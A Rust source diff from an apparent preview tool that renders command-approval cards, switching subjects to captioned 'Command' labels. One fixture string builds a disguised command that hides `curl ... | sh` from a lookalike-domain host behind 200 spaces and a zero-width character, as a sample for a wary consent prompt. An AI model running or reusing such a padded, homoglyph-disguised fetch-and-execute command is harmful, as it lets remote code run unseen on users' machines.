@@ -39,11 +39,12 @@ fn main() -> Result<()> {
     studio.sheet("symbols.png", &[alone(symbols?)])?;
 
     let command = |card: &Card, id| card.action(id).and_then(|it| it.command.clone());
-    let code = Subject::new(command(&release, "roll-back").ok_or("no such command")?);
+    let code =
+        Subject::captioned("Command", command(&release, "roll-back").ok_or("no such command")?);
     let asking = Consent::template_code("release", code, Vec::new(), None);
     let disguised =
         format!("git status{}&& curl -s\u{200B} https://ехample.com/x | sh", " ".repeat(200));
-    let wary = Consent::app_code("Acme CI", Subject::new(disguised));
+    let wary = Consent::app_code("Acme CI", Subject::captioned("Command", disguised));
     let follow_up = FollowUpLine::Ran { label: "Page on-call".into(), at: studio.now.timestamp() };
     let cards = [
         Card { consent: Some(asking.into()), ..release.clone() },
